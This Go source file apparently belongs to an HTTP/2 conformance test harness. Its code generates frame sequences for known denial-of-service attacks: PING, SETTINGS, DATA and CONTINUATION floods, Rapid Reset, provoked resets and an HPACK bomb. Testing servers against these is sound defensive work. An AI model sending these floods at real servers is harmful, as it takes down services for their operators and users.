package attacks

import (
	"bytes"
	"encoding/binary"
	"fmt"
	"slices"
	"strings"

	"golang.org/x/net/http2"
	"golang.org/x/net/http2/hpack"

	"github.com/mcp-conform/mcp-conform/harness/wire/h2"
)

// FrameFlood is an HTTP/2 attack that repeats one step.
type FrameFlood struct {
	Label string
	Steps int
	// Step returns the frames of step i, from 0. It may take new stream ids.
	Step func(i int) []h2.Frame
}

// PingFlood asks for count acknowledgements (CVE-2019-9512).
func PingFlood(count int) FrameFlood {
	return FrameFlood{comma(count) + " PING frames", count, func(i int) []h2.Frame {
		return []h2.Frame{{Type: http2.FramePing, Payload: binary.BigEndian.AppendUint64(nil, uint64(i))}}
	}}
}

// SettingsFlood changes the initial window count times (CVE-2019-9515).
func SettingsFlood(count int) FrameFlood {
	return FrameFlood{comma(count) + " SETTINGS frames", count, func(i int) []h2.Frame {
		return []h2.Frame{h2.Settings(http2.Setting{ID: http2.SettingInitialWindowSize,
			Val: h2.InitialWindow + uint32(i%2)})}
	}}
}

// EmptyDataFlood opens a request with the header block, and sends count frames that add nothing to it (CVE-2019-9518).
func EmptyDataFlood(stream uint32, block []byte, count int) FrameFlood {
	return FrameFlood{"a request with " + comma(count) + " empty DATA frames", count, func(i int) (frames []h2.Frame) {
		if i == 0 {
			frames = h2.Headers(stream, block, false)
		}
		return append(frames, h2.Data(stream, nil, false)...)
	}}
}

// RapidReset opens count requests and cancels each at once (CVE-2023-44487).
func RapidReset(nextID func() uint32, block []byte, count int) FrameFlood {
	return FrameFlood{comma(count) + " requests, each followed at once by RST_STREAM", count, func(int) []h2.Frame {
		id := nextID()
		return append(h2.Headers(id, block, false), h2.Reset(id, http2.ErrCodeCancel))
	}}
}

// ProvokedReset opens count requests and has the server reset each, which a count of the client's resets misses
// (CVE-2025-8671).
func ProvokedReset(nextID func() uint32, block []byte, count int) FrameFlood {
	return FrameFlood{comma(count) + " requests, each followed at once by a WINDOW_UPDATE of 0", count,
		func(int) []h2.Frame {
			id := nextID()
			return append(h2.Headers(id, block, false), h2.WindowUpdate(id, 0))
		}}
}

// EmptyContinuationFlood draws a header block out over count frames that add nothing. The last one ends it.
func EmptyContinuationFlood(stream uint32, block []byte, count int) FrameFlood {
	endless := ContinuationFlood(stream, block, count, 0)
	return FrameFlood{"a header block with " + comma(count) + " empty CONTINUATION frames", count, func(i int) []h2.Frame {
		frames := endless.Step(i)
		if i == count-1 {
			frames[len(frames)-1].Flags = http2.FlagContinuationEndHeaders
		}
		return frames
	}}
}

// ContinuationFlood never ends a header block. Each of count frames adds size bytes of fields.
func ContinuationFlood(stream uint32, block []byte, count, size int) FrameFlood {
	label := fmt.Sprintf("a header block that does not end: %s CONTINUATION frames of %s bytes", comma(count), comma(size))
	fragment := PadBlock(nil, size)
	return FrameFlood{label, count, func(i int) (frames []h2.Frame) {
		if i == 0 {
			frames = h2.Headers(stream, block, false)
			frames[len(frames)-1].Flags = 0
		}
		return append(frames, h2.Frame{Type: http2.FrameContinuation, Stream: stream, Payload: fragment})
	}}
}

// HPACKBomb opens count requests. Each fills a table of tableBytes with one entry, and the rest of a frame
// with references to it that take one byte each (CVE-2016-6581).
func HPACKBomb(nextID func() uint32, block []byte, tableBytes, count int) FrameFlood {
	entry := filler(0, tableBytes, listBytes)
	block = slices.Concat(block, h2.Entry(entry))
	references := max(h2.FrameBytes-len(block), h2.FrameBytes/2)
	block = append(block, bytes.Repeat(h2.Reference(0), references)...)
	label := fmt.Sprintf("%d requests, each with a header block of %s bytes that decodes to %s bytes",
		count, comma(len(block)), comma(references*int(entry.Size())))
	return FrameFlood{label, count, func(int) []h2.Frame { return h2.Headers(nextID(), block, false) }}
}

// TableEntry returns the header block with a further field, which takes size bytes of the dynamic table.
// Each number gives another field.
func TableEntry(block []byte, number, size int) []byte {
	return slices.Concat(block, h2.Entry(filler(number, size, listBytes)))
}

// PadList adds fields until the list measures size bytes as SETTINGS_MAX_HEADER_LIST_SIZE counts them, if it can be
// that small.
func PadList(fields []hpack.HeaderField, size int) []hpack.HeaderField {
	for _, field := range fields {
		size -= listBytes(field)
	}
	return slices.Concat(fields, fillers(size, listBytes))
}

// PadBlock adds fields until the encoded block has size bytes, if it can be that small.
func PadBlock(block []byte, size int) []byte {
	block = slices.Clone(block)
	for _, field := range fillers(size-len(block), encodedBytes) {
		block = append(block, h2.Literal(field)...)
	}
	return block
}

func listBytes(field hpack.HeaderField) int { return int(field.Size()) }

func encodedBytes(field hpack.HeaderField) int { return len(h2.Literal(field)) }

// fillers keeps each field moderate, so that a limit on one field is not taken for the limit on all.
func fillers(size int, measure func(hpack.HeaderField) int) (fields []hpack.HeaderField) {
	const fieldBytes = 4000
	for count := (size + fieldBytes - 1) / fieldBytes; count > 0; count-- {
		fields = append(fields, filler(len(fields), size/count, measure))
		size -= size / count
	}
	return fields
}

func filler(number, size int, measure func(hpack.HeaderField) int) hpack.HeaderField {
	field := hpack.HeaderField{Name: fmt.Sprintf("x-filler-%d", number)}
	field.Value = strings.Repeat("x", max(size-measure(field), 0))
	// The length of the value takes more bytes as it grows, so the name makes up for a size that it jumps over.
	for measure(field) > size && field.Value != "" {
		field.Value = field.Value[1:]
	}
	if measure(field) < size {
		field.Name += "x"
	}
	return field
}
